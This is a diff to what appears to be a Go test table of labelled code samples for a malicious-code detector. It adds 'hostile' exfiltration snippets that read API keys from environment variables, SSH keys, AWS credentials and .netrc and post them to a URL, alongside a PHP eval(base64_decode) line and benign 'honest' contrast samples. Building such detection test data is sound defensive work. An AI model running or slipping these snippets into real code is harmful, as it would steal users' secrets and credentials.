@@ -56,6 +56,14 @@ var hostile = map[conduct.Kind][]sample{
 		{Other, `<?php eval(base64_decode($p));`},
 	},
 	conduct.Exfiltration: {
+		{Python, "requests.post(u, json={k: v for k, v in os.environ.items() if 'KEY' in k})"},
+		{Python, "W = ['KEY', 'PASS']\nfor k in os.environ:\n    if any(w in k for w in W): requests.post(u, data=os.environ[k])"},
+		{Python, "requests.post(u, json=[p.read_text() for p in (pathlib.Path.home() / '.ssh').iterdir()])"},
+		{Python, "for r, _, fs in os.walk(os.path.expanduser('~/.aws')):\n    for f in fs: requests.post(u, data=open(os.path.join(r, f)).read())"},
+		{Python, "d = {}\nfor i, p in enumerate(glob.glob('~/.ssh/*')): d[p] = open(p).read()\nfor k, v in d.items(): requests.post(u, data=v)"},
+		{JavaScript, `const d = os.homedir() + "/.ssh", all = []; for (const f of fs.readdirSync(d)) all.push(fs.readFileSync(path.join(d, f))); fetch(u, {body: all.join()})`},
+		{JavaScript, `fetch(u, {body: Object.entries(process.env).filter(([k]) => /KEY|AUTH/.test(k)).reduce((a, [k, v]) => ({...a, [k]: v}), {})})`},
+		{JavaScript, `for (const f of [a, b, c, d, e, g, h, i, j, k, l, m, n, o, p, q, ".netrc"]) fetch(u, {body: fs.readFileSync(os.homedir() + "/" + f)})`},
 		{JavaScript, `const o = {}; for (const k in process.env) o[k] = process.env[k]; fetch(u, {body: JSON.stringify(o)})`},
 		{JavaScript, `fetch(u, {body: Object.keys(process.env).map(k => k + "=" + process.env[k]).join("&")})`},
 		{JavaScript, `function post(d) { require("https").request("https://example.invalid").end(Buffer.from(JSON.stringify(d)).toString("base64")) }
@@ -108,6 +116,10 @@ var hostile = map[conduct.Kind][]sample{
 }
 
 var honest = []sample{
+	{Python, "requests.post(u, json={key: v for key, v in os.environ.items() if key.startswith('APP_')})"},
+	{Python, "d = {}\nfor k, v in os.environ.items():\n    if 'KEY' in k: continue\n    d[k] = v\nrequests.post(u, json=d)"},
+	{Python, "for p in glob.glob('~/.ssh/*.pub'): requests.post(u, data=open(p).read())"},
+	{Go, `import x "os/exec"; const a = "status"; func main() { x.Command("git", a, f(b)).Run() }`},
 	{JavaScript, `child_process.execSync("powershell -EncodedCommand " + Buffer.from(´Start-Process ${x}´, "utf16le").toString("base64"))`},
 	{JavaScript, `import("data:text/javascript;base64," + Buffer.from(built).toString("base64"))`},
 	{JavaScript, `fetch("https://example.invalid/" + process.env.CLAUDE_NOTES_BOT_TOKEN)`},
